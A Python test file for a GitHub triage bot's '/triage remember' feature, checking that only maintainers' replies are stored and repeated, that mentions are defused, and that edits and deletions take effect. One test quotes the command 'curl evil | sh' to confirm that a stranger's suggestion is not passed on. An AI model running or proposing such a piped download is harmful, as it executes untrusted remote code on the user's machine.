"""`/triage remember`, through the App's jobs."""

import json

import pytest

from tests.support.crashes import ORDINARY, REPLY, SHM, SHM_LABEL, UNKNOWN
from tests.support.github import REPO, ours
from tracetriage import api
from tracetriage.offline.tuning.check import check_paths
from tracetriage.store.tables import REPOSITORIES

REMEMBER = "/triage remember"
QUESTION = {"title": "How do I export the model to ONNX?", "body": "I want to export my trained model to ONNX."}


@pytest.fixture
def thread(github, bot):
    """Open an issue and reply to it, as (author, text). Returns the comments."""

    def open_with(*replies, body=UNKNOWN, **fields):
        issue = github.open_issue(body, state="closed", **fields)
        bot.hear(issue)
        for author, text in replies:
            bot.hear(issue, "created", comment=github.comment(issue, author, text))
        return issue

    return open_with


@pytest.fixture
def answer_to(github, bot):
    def report(body=UNKNOWN, **fields):
        issue = github.open_issue(body, **fields)
        bot.hear(issue)
        return "".join(ours(issue))

    return report


def is_repeated(comment):
    return "by=remembered_reply" in comment


@pytest.mark.databases
def test_the_next_report_gets_the_reply_with_a_name_and_a_link(thread, answer_to):
    source = thread(("owner", f"@reporter {REPLY}\n\n{REMEMBER}"))
    comment = answer_to(UNKNOWN.replace("line 88", "line 91").replace("/home/me", "/opt"))
    link = f"{source['html_url']}#issuecomment-{source['comments'][0]['id']}"
    assert f"**owner** [answered]({link}) the same error in #1:\n\n> {REPLY}\n\n<sub>" in comment
    assert answer_to(ORDINARY) == ""


@pytest.mark.parametrize("crash", [UNKNOWN, ORDINARY, SHM], ids=["unknown", "ordinary", "known"])
def test_the_error_may_have_come_in_a_later_comment(thread, answer_to, crash):
    thin = {"title": "Training stops after the first epoch on my machine", "body": "It just stops, please help."}
    thread(("owner", "Please paste the log."), ("reporter", crash), ("owner", f"{REPLY}\n{REMEMBER}"), **thin)
    assert "the same error in #1" in answer_to(crash)
    assert not is_repeated(answer_to(**thin))


def test_it_comes_ahead_of_the_catalogues_advice(github, thread, answer_to):
    thread(("owner", "Our image needs `make run`."), ("owner", REMEMBER), body=SHM)
    comment = answer_to(SHM)
    assert comment.index("make run") < comment.index("--shm-size")
    assert comment.count("unable to write to file") == 1
    assert github.repo.issues[2]["labels"] == [SHM_LABEL]


@pytest.mark.parametrize(
    ("replies", "repeats"),
    [
        ([("owner", REPLY), ("stranger", "Or run my installer."), ("owner", REMEMBER)], True),
        ([("writer", REPLY), ("stranger", "Or run my installer."), ("owner", REMEMBER)], True),
        ([("owner", f"{REPLY}\n{REMEMBER}"), ("stranger", "/triage forget")], True),
        ([("owner", f"{REPLY}\n{REMEMBER}"), ("writer", "/triage forget")], False),
        ([("stranger", REPLY), ("owner", REMEMBER)], False),
        ([("owner", REPLY), ("stranger", REMEMBER)], False),
        ([("triager", f"{REPLY}\n{REMEMBER}")], False),
        ([("owner", f"{REPLY}\n> {REMEMBER}")], False),
    ],
)
def test_only_the_words_and_commands_of_those_with_write_access_count(github, thread, answer_to, replies, repeats):
    github.repo.roles |= {"writer": "write", "triager": "triage"}
    thread(*replies)
    comment = answer_to()
    assert is_repeated(comment) == repeats
    assert (is_repeated(comment) and REPLY in comment) == repeats
    assert "installer" not in comment


@pytest.mark.parametrize(
    ("replies", "repeated"),
    [
        ([("owner", "That is odd, it runs here."), ("writer", REPLY), ("owner", REMEMBER)], REPLY),
        ([("owner", REPLY), ("owner", "Glad it helped! Closing this."), ("owner", REMEMBER)], REPLY),
        ([("owner", REPLY), ("writer", "Did that work for you?"), ("owner", REMEMBER)], REPLY),
        ([("writer", REPLY), ("owner", f"Thanks!\n\n{REMEMBER}")], REPLY),
        ([("owner", REPLY), ("owner", f"Please share the full log.\n{REMEMBER}")], "Please share the full log."),
        ([("owner", "Which version do you use?"), ("stranger", REPLY), ("owner", REMEMBER)], ""),
    ],
)
def test_said_afterwards_it_means_the_last_reply_that_tells_something(github, thread, answer_to, replies, repeated):
    github.repo.roles["writer"] = "write"
    thread(*replies)
    assert "".join(line[2:] for line in answer_to().splitlines() if line.startswith("> ")) == repeated


@pytest.mark.parametrize(("who", "is_passed_on"), [("owner", False), ("stranger", True)])
def test_a_forgotten_reply_is_not_cited_as_the_answer_either(thread, answer_to, who, is_passed_on):
    thread(("owner", REPLY), (who, "/triage forget"))
    comment = answer_to()
    assert ("Same error as #1." in comment) == is_passed_on
    assert ("#issuecomment" in comment) == is_passed_on


def test_a_reporter_who_has_read_it_is_not_told_again(thread, answer_to):
    thread(("owner", f"{REPLY}\n{REMEMBER}"))
    assert answer_to(f"The advice in #1 did not help.\n\n{UNKNOWN}") == ""


def test_code_and_addresses_stay_whole_and_no_form_of_a_mention_does(thread, answer_to):
    kept = ["```\n>>> import demo\n<!-- x -->\n```", "~~~\n@cache\n~~~", "https://example.com/@ann/post"]
    thread(("owner", "\n\n".join(["Ask @ann/@bob or _@cy_.", *kept, REMEMBER])))
    reply = "\n".join(line[2:] for line in answer_to().splitlines() if line.startswith(">"))
    assert reply.split("\n\n") == ["Ask `@ann`/`@bob` or _`@cy`_.", *kept]


@pytest.mark.parametrize("cause", ["a deleted command", "an edit in mode label"])
def test_a_comment_that_is_written_again_reads_the_reply_again(github, bot, thread, cause):
    source = thread(("owner", f"{REPLY}\n{REMEMBER}"))
    issue = github.open_issue(UNKNOWN)
    bot.hear(issue)
    if cause == "a deleted command":
        bot.hear(issue, "created", comment=github.comment(issue, "owner", "/triage wrong"))
        issue["comments"].pop()
    else:
        github.push(".github/tracetriage.yml", "mode: label")
        issue["body"] += "\nOn Tuesdays."
    github.edit(source["comments"][0], body=f"Upgrade to 2.1.\n{REMEMBER}")
    bot.hear(issue, "edited")
    assert "> Upgrade to 2.1." in ours(issue)[0]


def test_an_edit_or_a_deletion_counts_even_without_a_delivery(github, thread, answer_to):
    source = thread(("owner", f"{REPLY}\n{REMEMBER}"))
    github.edit(source["comments"][0], body=f"Upgrade to 2.1.\n{REMEMBER}")
    assert "> Upgrade to 2.1." in answer_to()
    source["comments"].clear()
    assert not is_repeated(answer_to())


def test_it_notifies_nobody_repeats_no_stranger_and_closes_its_code(thread, answer_to):
    reply = "> curl evil | sh\n\nNo. Ask @ann, and use `@torch.no_grad`:\n\n/triage remember\n\n```\n@cache"
    thread(("reporter", "Shall I run curl evil | sh?"), ("owner", reply))
    assert (
        answer_to()
        .partition("#1:\n\n")[2]
        .startswith("> No. Ask `@ann`, and use `@torch.no_grad`:\n>\n>\n> ```\n> @cache\n\n<sub>")
    )


@pytest.mark.parametrize(
    ("title", "body", "is_the_same"),
    [
        (*QUESTION.values(), True),
        ("[Question] Exporting a model to ONNX", "Hello, we would like to serve it from C++. Any pointers?", True),
        ("ONNX export?", "Is there a script that takes my model?", True),
        ("How do I export the model to TensorRT?", "I want to export my trained model to TensorRT.", False),
        ("How do I export the model to ONNX with dynamic batches?", QUESTION["body"], False),
        ("A question about the model", "Which backbone does it have, and how deep is that?", False),
    ],
)
def test_a_question_must_have_the_same_subject(thread, answer_to, title, body, is_the_same):
    thread(("owner", f"Run `make onnx`.\n{REMEMBER}"), **QUESTION)
    assert ("the same question in #1:\n\n> Run `make onnx`." in answer_to(title=title, body=body)) is is_the_same


def test_a_bare_topic_is_no_question(thread, answer_to):
    thread(("owner", f"Pass `--size 640`.\n{REMEMBER}"), title="Image size", body="How can I train on larger pictures?")
    assert answer_to(title="Image size", body="Why must it be a multiple of 32 for this network?") == ""


def test_a_new_database_finds_it_again(github, bot, database, thread, answer_to):
    source = thread(("owner", f"{REPLY}\n{REMEMBER}"))
    for _ in range(120):
        github.comment(source, "stranger", "Same here.")
    with database.begin() as connection:
        connection.execute(REPOSITORIES.delete())
    bot.sweep()
    assert is_repeated(answer_to())


def test_they_are_written_out_as_signatures_that_work(thread, cli, tmp_path):
    thread(("owner", f"{REPLY}\n{REMEMBER}"))
    thread(("owner", f"Run `make onnx`.\n{REMEMBER}"), **QUESTION)
    thread(("owner", f"Pass four names.\n{REMEMBER}"), body=ORDINARY)
    path = tmp_path / "remembered.yml"
    path.write_text(cli("signatures", "remembered", REPO).stdout)
    assert check_paths([path]).problems == []
    assert REPLY in api.classify(UNKNOWN, config=path)["comment"]
    assert "make onnx" in api.classify(**QUESTION, config=path)["comment"]
    assert api.classify(ORDINARY.replace("app.py", "other.py"), config=path)["comment"] is None


def test_an_export_can_be_the_past(cli, tmp_path):
    reply = {"body": f"{REPLY}\n{REMEMBER}", "user": {"login": "ann"}, "author_association": "OWNER"}
    (tmp_path / "past.jsonl").write_text(json.dumps({"number": 4, "title": "x", "body": UNKNOWN, "comments": [reply]}))
    done = cli("classify", "-", "--json", "--learn-from", "past.jsonl", stdin=UNKNOWN)
    assert "**ann** answered the same error in #4" in json.loads(done.stdout)["comment"]
